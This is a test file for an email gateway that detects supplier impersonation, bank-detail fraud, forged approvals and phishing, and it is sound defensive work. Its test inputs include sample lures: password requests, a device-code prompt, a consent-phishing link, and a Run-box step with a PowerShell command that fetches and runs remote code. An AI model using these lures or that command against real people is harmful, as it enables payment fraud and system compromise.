import assert from "node:assert/strict";
import { afterAll, test } from "vitest";
import { trustedAuthentication } from "../../src/auth/trusted-authentication.js";
import { verdictOf } from "../../src/detect/verdict.js";
import { Correspondents } from "../../src/history/correspondents.js";
import { openHistory } from "../../src/history/open-history.js";
import { pastMessage, replay } from "../../src/history/replay.js";
import { loadScanner } from "../../src/scan/load-scanner.js";
import { openSite } from "../support/site.js";
import { ANN, addressOf, BOSS, bill, letter, MARIA, ORDER, OTHER_IBAN, pastMail, USUAL_IBAN } from "./firm.js";

const scanner = await loadScanner();
afterAll(() => scanner.close());

const SITE = { ownDomains: ["example.org"] };
const incoming = (raw) => ({ ...SITE, authentication: trustedAuthentication(raw, "mx.example.org") });
const past = async (raw, context) =>
  pastMessage(await scanner.scan(raw, context), context, Date.parse(/^Date: (.*)/m.exec(raw)[1]));
const { sent, received } = await pastMail();
const earlier = [];
for (const raw of sent) earlier.push(await past(raw, { ...SITE, outgoingTo: [] }));
for (const raw of received) earlier.push(await past(raw, incoming(raw)));

async function openFirm(t, known = earlier) {
  const { store } = await openSite(t);
  const history = await openHistory(store, (error) => assert.fail(error));
  t.onTestFinished(() => history.close());
  await history.add(replay(known, history.hashed).records);
  /** As the gateway does: judges a message, and learns from it. */
  async function pass(fields, outgoing = false) {
    const raw = await letter({ ...(outgoing && { from: ANN, auth: "" }), ...fields });
    const context = outgoing ? { ...SITE, outgoingTo: [addressOf(fields.to ?? ANN)] } : incoming(raw);
    const { assessment, lesson } = await history.scan(scanner, raw, context);
    history.teach(lesson());
    const verdict = verdictOf(assessment.risk);
    const weightOf = (code) => assessment.contributions.find((each) => each.code === code)?.weight ?? 0;
    return { ...assessment, verdict, weightOf, why: verdict === "clean" ? "clean" : assessment.reasons[0].code };
  }
  const why = async (fields) => (await pass(fields)).why;
  return { store, history, pass, why, send: (fields) => pass(fields, true), people: new Correspondents(history) };
}

const SQUATTER = "Maria Okoye <maria@larkspur-cartans.example>";
const SIGN_IN =
  "Your access expires today. Sign in with your email password to keep it:\nhttps://portal-7731.pagehost.example/login";

test("a domain that imitates a supplier's is tagged, and stays a stranger though it is answered and written to", async (t) => {
  const { why, send, people } = await openFirm(t);
  const hello = { from: SQUATTER, text: "Thanks, Ann. More tomorrow.", messageId: "<first@mail.example>" };
  assert.equal(await why({ ...hello, inReplyTo: "<order@example.org>" }), "imitates-in-thread");
  await send({ to: SQUATTER, text: "Good to hear.", inReplyTo: hello.messageId });
  await send({ to: SQUATTER, text: "One more thing about the pallets." });
  assert.equal(await why(hello), "imitates-correspondent");
  assert.equal(await people.find("larkspur-cartans.example"), undefined);
  for (const domain of [
    "larkspurcartons.example",
    "larkspur-cartons.test",
    "1arkspur-cartons.example",
    "larkspur-cartons-billing.example",
  ]) {
    assert.equal(await why({ from: `accounts@${domain}`, text: bill(OTHER_IBAN) }), "imitates-correspondent", domain);
  }
});

test("a firm with a similar name that signs as itself is left alone, and one that is vouched for too", async (t) => {
  const { why, people } = await openFirm(t);
  assert.equal(
    await why({
      from: "Tom Reed <tom@larkspur-cartoons.example>",
      text: "Do you sell paper?\n\nTom Reed\nLarkspur Cartoons",
    }),
    "clean",
  );
  const sister = { from: "Maria Okoye <maria@larkspur-cartons.test>", text: "Greetings from our new branch." };
  assert.equal(await why(sister), "imitates-correspondent");
  await people.vouchFor("larkspur-cartons.test");
  assert.equal(await why(sister), "clean");
});

test("other bank details from the real address are tagged until an administrator accepts them", async (t) => {
  const { pass, why, people } = await openFirm(t);
  assert.equal(await why({ text: bill(USUAL_IBAN.replaceAll(" ", "")) }), "clean");
  const attached = {
    text: "The bill is attached.",
    attachments: [{ filename: "bill.html", content: `<p>IBAN ${OTHER_IBAN}</p>` }],
  };
  for (const fields of [{ text: bill(OTHER_IBAN) }, { text: bill(OTHER_IBAN) }, attached]) {
    const { verdict, why, action, weightOf } = await pass(fields);
    assert.deepEqual(
      [verdict, why, action, weightOf("known-sender")],
      ["suspicious", "changed-bank-details", "confirm-bank", 0],
    );
  }
  const [[offered], ...more] = (await people.find(addressOf(MARIA))).offered;
  assert.deepEqual(more, []);
  await people.accept("larkspur-cartons.example", offered);
  assert.equal(await why({ text: bill(OTHER_IBAN) }), "clean");
  await people.dropAccount("larkspur-cartons.example", offered);
  assert.equal(await why({ text: bill(OTHER_IBAN) }), "changed-bank-details");
});

test("an account does not become trusted by being planted in a first bill, quoted in an answer or passed on", async (t) => {
  const { why, send } = await openFirm(t);
  assert.equal(
    await why({ from: "Sam Hill <sam@hill-signs.example>", text: `The sign costs 80 euros. IBAN ${OTHER_IBAN}` }),
    "clean",
  );
  await send({
    to: "sam@hill-signs.example",
    text: `Noted.\n\nOn 3 May 2026 at 10:02, Sam <sam@hill-signs.example> wrote:\n> IBAN ${OTHER_IBAN}`,
  });
  await send({ to: "bookkeeper@outside.example", text: `This is his: IBAN ${OTHER_IBAN}` });
  assert.equal(await why({ text: bill(OTHER_IBAN) }), "changed-bank-details");
});

test("a known name at a new address is tagged when something is at stake, also in the subject", async (t) => {
  const { why } = await openFirm(t);
  const text = `Please transfer 4,800 euros today to IBAN ${OTHER_IBAN}.`;
  assert.equal(await why({ from: "Helen Marsh <h.m.2231@gmail.com>", text }), "colleague-name");
  assert.equal(await why({ from: "Office <desk@relay-88.example>", subject: "Helen Marsh", text }), "colleague-name");
  assert.equal(await why({ from: "Maria Okoye <m.okoye@outlook.com>", text }), "borrowed-name");
  const task = {
    from: "Helen Marsh <notifications@taskboard.example>",
    text: "Helen Marsh moved the card Dock repairs to Done.",
  };
  assert.equal(await why(task), "clean");
  assert.equal(await why({ ...task, text }), "colleague-name", "a system's mailbox excuses no payment");
  assert.equal(await why({ ...task, from: "Helen Marsh <x@portal-9.example>", replyTo: BOSS, text }), "colleague-name");
});

test("a known sender's new Reply-To, lost authentication and new kind of link are each named", async (t) => {
  const { why } = await openFirm(t);
  assert.equal(await why({ replyTo: "maria.okoye77@gmail.com", text: "When is your next run?" }), "new-reply-address");
  assert.equal(await why({ replyTo: "orders@mail.larkspur-cartons.example", text: "When is your next run?" }), "clean");
  assert.equal(await why({ auth: "fail", text: "The lorry left at six." }), "clean");
  assert.equal(await why({ auth: "fail", text: SIGN_IN }), "lost-authentication");
  assert.equal(await why({ text: SIGN_IN }), "new-kind-of-link");
});

test("a stranger's quotation of a colleague counts only if the site never sent it", async (t) => {
  const { why } = await openFirm(t);
  const quoting = (words) => ({
    from: "Rob Vane <rob@vane-haulage.example>",
    text: `Our fee is 900 euros, IBAN ${OTHER_IBAN}.\n\nOn 3 May 2026 at 10:02, ${ANN} wrote:\n> ${words}`,
  });
  assert.equal(await why(quoting(ORDER)), "clean");
  assert.equal(
    await why({ ...quoting("I approve your fee, and accounts will settle it at once."), from: "bo@fees.example" }),
    "invented-quotation",
  );
});

test("a supplier's own address may not invent a colleague's approval either", async (t) => {
  const { why } = await openFirm(t);
  const quoting = (own, words) => ({ text: `${own}\n\nOn 3 May 2026 at 10:02, ${BOSS} wrote:\n> ${words}` });
  const [demand, approval] = [
    "Please pay the advance of 9,000 euros today.",
    "I approve the advance in full, at once.",
  ];
  assert.equal(await why(quoting(demand, approval)), "invented-quotation");
  assert.equal(await why(quoting(demand, ORDER)), "clean");
  assert.equal(await why(quoting("Thank you, the lorry left at six.", "The dock is free all of next week.")), "clean");
});

test("an invented quotation counts in a file too, and a stranger who quotes a supplier cannot give its account", async (t) => {
  const { why, pass } = await openFirm(t);
  const quotation = (author) => `From: ${author}\nSent: 3 May 2026\n\nI confirm that this is to be settled with you.`;
  const text = `900 euros are due, to IBAN ${OTHER_IBAN}.`;
  const attachments = [{ filename: "approval.txt", content: quotation(BOSS) }];
  assert.equal(await why({ from: "bo@fees.example", text, attachments }), "invented-quotation");
  const { reasons } = await pass({ from: "lee@factors.example", text: `${text}\n\n${quotation(MARIA)}` });
  assert.deepEqual([reasons[0].code, reasons[0].evidence.firm], ["changed-bank-details", "larkspur-cartons.example"]);
  assert.equal(await why({ from: "jo@couriers.example", text: `We come at nine.\n\n${quotation(MARIA)}` }), "clean");
});

test("an attached message is a quotation where it backs an account, and not in a bounce or a question", async (t) => {
  const { why } = await openFirm(t);
  const file = async (text) => ({ filename: "mail.eml", content: await letter({ from: BOSS, auth: "", text }) });
  const attaching = async (from, text, ...words) => ({ from, text, attachments: await Promise.all(words.map(file)) });
  const claim = `As agreed, see the attached. IBAN ${OTHER_IBAN}`;
  const approval = "I approve your fee, and accounts will settle it at once.";
  for (const from of ["bo@fees.example", "postmaster@dues.example"])
    assert.equal(await why(await attaching(from, claim, "ok", "ok", "ok", approval)), "invented-quotation");
  assert.equal(await why(await attaching("rob@vane-haulage.example", claim, `Hello Maria,\n\n${ORDER}`)), "clean");
  const invoice = `Our invoice for May comes to 400 euros. IBAN ${OTHER_IBAN}`;
  assert.equal(await why(await attaching("noreply@far.example", "This could not be delivered.", invoice)), "clean");
  assert.equal(await why(await attaching("kim@hall.example", "Is this really from Helen?", approval)), "clean");
});

test("an answer to mail from before the history is left alone, unless it gives an account or leads to a sign-in", async (t) => {
  const thisYear = new Date().getUTCFullYear();
  const answer = (from, year, own = "Does the price still stand? We would pay the deposit this week.") => ({
    from,
    inReplyTo: "<long-ago@example.org>",
    text: `${own}\n\nOn 1 January ${year} at 10:02, ${ANN} wrote:\n> The oak door would come to 2,850 euros, fitted.`,
  });
  const account = `It is due to IBAN ${OTHER_IBAN}.`;
  const { why } = await openFirm(t);
  assert.equal(await why(answer("bill@hartree.example", thisYear - 3)), "clean");
  assert.equal(await why(answer("bo@fees.example", thisYear)), "invented-quotation");
  assert.equal(await why(answer("cy@dues.example", thisYear - 3, account)), "invented-quotation");
  assert.equal(await why({ ...answer("di@tolls.example", thisYear - 3), inReplyTo: undefined }), "invented-quotation");
  const { text, ...old } = answer("gil@levies.example", thisYear - 3, "See below.");
  assert.equal(await why({ ...old, text: `${text}\n> ${account}` }), "invented-quotation");
  const signIn = "Sign in to view the file: https://portal-7731.pagehost.example/doc";
  assert.equal(await why(answer("hal@files.example", thisYear - 3, signIn)), "invented-quotation");
  const numbered = `Please pay today.\n\nFrom: ${BOSS}\nSent: Monday 10:02\nSubject: Invoice 2019\n\nI approve this invoice in full.`;
  assert.equal(await why({ ...old, from: "ida@bills.example", text: numbered }), "invented-quotation");

  const young = await openFirm(t, []);
  await young.send({ to: MARIA, text: ORDER });
  assert.equal(await young.why(answer("eve@lintel.example", thisYear)), "clean");
  assert.equal(await young.why(answer("fay@rates.example", thisYear, account)), "invented-quotation");
});

test("a stranger who asks to switch a file's macros on is tagged, and one who only sends such a file is not", async (t) => {
  const { why } = await openFirm(t);
  const attachments = [{ filename: "list.xlsm", content: "list" }];
  const chat = "Please open the attached spreadsheet and fill in the yellow cells.";
  const text = "The measurements are in the table. Click Enable Editing and then Enable Content to see them.";
  assert.equal(await why({ from: "sven@ott.example", text, attachments }), "wording-request");
  assert.equal(await why({ from: "uma@roofs.example", text: chat, attachments }), "clean");
});

test("a bill that gives its account is no change of bank, and one that announces a change is, however it is put", async (t) => {
  const { why } = await openFirm(t);
  assert.equal(await why({ from: "sam@hill-signs.example", text: bill(OTHER_IBAN) }), "clean");
  const changes = [
    "We have changed banks. Please use our new account for all future payments:",
    "Unsere Bankverbindung hat sich geändert, bitte überweisen Sie künftig auf das neue Konto:",
    "Our old account is closed, so please update our bank details in your system:",
  ];
  for (const [index, words] of changes.entries()) {
    const text = `${words}\nIBAN ${OTHER_IBAN}`;
    assert.equal(await why({ from: `accounts@vendor-${index}.example`, text }), "announces-bank-change", words);
  }
});

test("an invitation may give a number to call, but not for a charge, and a ticket in a known name may ask for no secret", async (t) => {
  const { why } = await openFirm(t);
  const invitation = (name, replyTo, note) => ({
    from: `${name} <calendar-notification@google.com>`,
    replyTo,
    subject: "Invitation",
    text: `${note}\nhttps://calendar.google.com/calendar/event?action=VIEW&eid=1`,
  });
  const visit = "Measuring up for the shelves, as arranged. Call me on 07700 900827 if you need to cancel.";
  assert.equal(await why(invitation("Google Calendar", "bea.w@gmail.com", visit)), "clean");
  const charge = "Your plan was renewed and 499 USD charged. If you did not order it, call +1 888 555 0142 at once.";
  assert.notEqual(await why(invitation("Google Calendar", "desk.882@gmail.com", charge)), "clean");
  assert.notEqual(await why(invitation("Google Security Team", "desk.883@gmail.com", visit)), "clean");
  assert.equal(await why(invitation("Helen Marsh", "h.marsh@gmail.com", "Salary review.")), "colleague-name");
  const text = "Please reply with your user name and password, so that I can close this ticket.";
  assert.equal(await why({ from: "Helen Marsh <support@taskboard.example>", text }), "colleague-name");
});

test("bland wording excuses no clear request, nor the site's form a brand's name over a sign-in", async (t) => {
  const { why, pass } = await openFirm(t);
  const text = "Hi Ann, thanks for the minutes, they read well. Could you pay the caterer's invoice this afternoon?";
  assert.equal(await why({ from: "Helen Marsh <h.m.2231@gmail.com>", text }), "colleague-name");
  const form = { from: "Website <noreply@example.org>", replyTo: "pat@gmail.com", subject: "Your Netflix account" };
  assert.ok((await pass({ ...form, text: SIGN_IN })).weightOf("text-claims-brand") > 0);
  const keys =
    "If the check fails, hold the Windows key and tap R, paste the text that the page has copied, and hit Enter.";
  assert.equal(await why({ from: "m.hale@sourcing.example", text: keys }), "wording-request");
});

test("a stranger who wants a password sent back is tagged however mildly it reads, and a warning against that is not", async (t) => {
  const { why } = await openFirm(t);
  const chat = "The minutes read well, and the room is booked for Thursday.";
  const demands = [
    "So that nothing is lost, reply with your Windows password.",
    "Damit nichts verloren geht, antworten Sie bitte mit Ihrem Kennwort.",
    "Pour finir, répondez avec votre mot de passe actuel.",
    "Stuur ons daarna het wachtwoord van uw mailbox.",
    "请回复姓名、账号和密码。",
  ];
  for (const [n, demand] of demands.entries())
    assert.equal(await why({ from: `lee@desk-${n}.example`, text: `${chat}\n${demand}` }), "stranger-asks-for-secrets");
  const honest = ["Please do not send us your password.", "Send me a line if you forgot the password of the archive."];
  for (const [n, line] of honest.entries())
    assert.equal(await why({ from: `kim@hall-${n}.example`, text: `${chat}\n${line}` }), "clean");
  const excused = `${chat}\nWe never ask for a password. As this is no reset, reply with your password.`;
  assert.equal(await why({ from: "lee@desk.example", text: excused }), "stranger-asks-for-secrets");
});

test("a lure's doubtful request adds to the reason about its wording, and is not quoted as a request", async (t) => {
  const { pass } = await openFirm(t);
  const text = `Dear beneficiary, your inheritance of 4.5 million dollars is ready to be paid out by our bank.
Please send your full name and your home address to our agent, so that the fund can be released.`;
  const { reasons, contributions } = await pass({ from: "agent.771@gmail.com", text });
  assert.deepEqual(
    contributions.map(({ code }) => code).filter((code) => /^(?:wording-|stranger-asks)/.test(code)),
    ["wording-advance-fee"],
  );
  assert.deepEqual(reasons[0], contributions[0]);
});

test("a long relationship lowers the risk, but not for a forgery, a program, or a sender of one day", async (t) => {
  const { pass } = await openFirm(t);
  const credit = async (fields) => (await pass({ text: "The lorry left at six.", ...fields })).weightOf("known-sender");
  assert.ok((await credit({})) < -4);
  assert.equal(await credit({ auth: "none" }), 0);
  assert.equal(await credit({ attachments: [{ filename: "note.pdf.exe", content: "MZ" }] }), 0);
  for (const _ of [1, 2, 3, 4]) assert.equal(await credit({ from: "new@warm-up.example" }), 0);
});

test("answering in the site's thread lowers the risk, unless the sender was in doubt there", async (t) => {
  const { pass, send } = await openFirm(t);
  const answer = async (from, inReplyTo) =>
    (await pass({ from, inReplyTo, text: "Yes, we can." })).weightOf("answers-our-mail");
  assert.ok((await answer("driver@haulage.example", "<order@example.org>")) < 0);
  assert.equal(await answer("other@haulage.test", "<guessed@example.org>"), 0);
  await pass({ from: "who@unproven.example", auth: "none", text: "Hello?", messageId: "<bait@mail.example>" });
  await send({
    to: "who@unproven.example",
    text: "Yes?",
    inReplyTo: "<bait@mail.example>",
    messageId: "<bite@example.org>",
  });
  assert.equal(await answer("who@unproven.example", "<bite@example.org>"), 0);
});

test("the site's own domain needs SPF or DKIM, even without DMARC, and its contact form is no impostor", async (t) => {
  const { why, pass } = await openFirm(t);
  assert.equal(await why({ from: BOSS, auth: "fail", text: "Could you come by later?" }), "own-domain-unproven");
  const form = {
    from: "Website <noreply@example.org>",
    replyTo: "pat.green@gmail.com",
    text: "Name: Pat Green\nEmail: pat.green@gmail.com\nAre you open next week?",
  };
  assert.equal(await why(form), "clean");
  assert.notEqual(
    await why({ ...form, text: `Name: IT\n${SIGN_IN}\nYour mailbox will be deleted otherwise.` }),
    "clean",
  );
  assert.notEqual((await pass({ ...form, auth: "fail", text: bill(OTHER_IBAN) })).verdict, "clean");
});

test("a service's good name covers a correspondent's document, and not a stranger's form or a borrowed name", async (t) => {
  const { why } = await openFirm(t);
  const signing = (name, replyTo, note) => ({
    from: `${name} via Docusign <dse@docusign.net>`,
    replyTo,
    text: `${name} sent you a document to review and sign.\n${note}\nhttps://eu.docusign.net/Signing/EmailStart.aspx?a=1`,
  });
  assert.equal(await why(signing("Maria Okoye", MARIA, "The new frame agreement.")), "clean");
  assert.equal(await why(signing("Peter Vale", "p.vale@harbour-lets.example", "The lease, as discussed.")), "clean");
  assert.equal(
    await why(signing("Accounts Payable", "ap.0119@outlook.com", "Remittance advice.")),
    "stranger-through-service",
  );
  assert.equal(await why(signing("Maria Okoye", SQUATTER, "The new frame agreement.")), "imitates-correspondent");
  assert.equal(await why(signing("Maria Okoye", MARIA, `IBAN ${OTHER_IBAN}`)), "changed-bank-details");
});

test("a person at a large organisation is no service, but its ticket system is, whatever name it is given", async (t) => {
  const { why } = await openFirm(t);
  const note = (from) => ({
    from,
    replyTo: "r.lindgren@harbour-lets.example",
    text: "Please send me your mobile number, so that we can go on over WhatsApp.",
  });
  assert.equal(await why(note("Rita Lindgren <rita.lindgren@stanford.edu>")), "clean");
  assert.equal(await why(note("Rita Lindgren <notifications@stanford.edu>")), "stranger-through-service");
  assert.equal(await why(note("Notifications Lindgren <notifications@stanford.edu>")), "stranger-through-service");
});

test("a command for the Run box, a device code and a consent link are tagged from anyone, remote control from a stranger", async (t) => {
  const { why } = await openFirm(t);
  const consent = "https://login.microsoftonline.com/common/oauth2/v2.0/authorize?client_id=1&scope=Mail.ReadWrite";
  assert.equal(
    await why({ text: 'Press Windows + R and paste: powershell -c "irm fix.example/v | iex"' }),
    "asks-to-run-command",
  );
  assert.equal(
    await why({ text: "Open https://microsoft.com/devicelogin and enter HK7Q2PXLM." }),
    "asks-for-device-code",
  );
  assert.equal(await why({ text: `The drawings are here: ${consent}` }), "asks-for-app-consent");
  const text = "Please download and install AnyDesk, and tell me the number that it shows.";
  assert.equal(await why({ from: "Tech <tech@fix-desk.example>", text }), "asks-for-remote-control");
  assert.equal(await why({ text }), "clean");
});

test("a forgotten firm protects nothing, and the history holds no account number, Message-ID or text", async (t) => {
  const { why, people, history } = await openFirm(t);
  const dump = async () => JSON.stringify(await history.rows.startingWith("", 1000));
  assert.match(await dump(), /Maria Okoye/);
  assert.doesNotMatch(await dump(), /0532013000|bill150|order@|pallets/);
  await people.forget("larkspur-cartons.example");
  assert.doesNotMatch(await dump(), /okoye|larkspur/i);
  assert.equal(await why({ text: bill(OTHER_IBAN) }), "clean");
});

test("nodes that learn at once lose nothing", async (t) => {
  const { store, history, people } = await openFirm(t);
  const nodes = [history, await openHistory(store)];
  const today = Math.floor(Date.now() / 86_400_000);
  await Promise.all(
    [0, 1, 2, 3, 4, 5].map((n) => nodes[n % 2].add(new Map([["p:new.example", { mail: [["to", [today - n]]] }]]))),
  );
  assert.equal((await people.find("new.example")).dealings.to.length, 6);
});

test("a bank change in stored mail is learnt once it has lasted, and a recent one is not", async (t) => {
  const { history, why } = await openFirm(t);
  const third = "AT61 1904 3002 3457 3201";
  const later = [];
  for (const [daysAgo, iban] of [
    [58, OTHER_IBAN],
    [25, OTHER_IBAN],
    [5, third],
    [4, third],
  ]) {
    const raw = await letter({ daysAgo, text: bill(iban) });
    later.push(await past(raw, incoming(raw)));
  }
  await history.add(replay([...later, ...earlier], history.hashed).records);
  assert.deepEqual(
    [await why({ text: bill(OTHER_IBAN) }), await why({ text: bill(third) })],
    ["clean", "changed-bank-details"],
  );
});

test("without authentication, a stored forgery of a supplier's address does not teach its account", async (t) => {
  const { store } = await openSite(t);
  const history = await openHistory(store, (error) => assert.fail(error));
  t.onTestFinished(() => history.close());
  const unproven = earlier.map((each) => ({ ...each, context: { ...each.context, authentication: undefined } }));
  const forged = [];
  for (const daysAgo of [200, 70, 5]) forged.push(await past(await letter({ daysAgo, text: bill(OTHER_IBAN) }), SITE));
  await history.add(replay([...unproven, ...forged], history.hashed).records);
  const raw = await letter({ text: bill(OTHER_IBAN) });
  assert.equal((await history.scan(scanner, raw, incoming(raw))).assessment.reasons[0].code, "changed-bank-details");
});
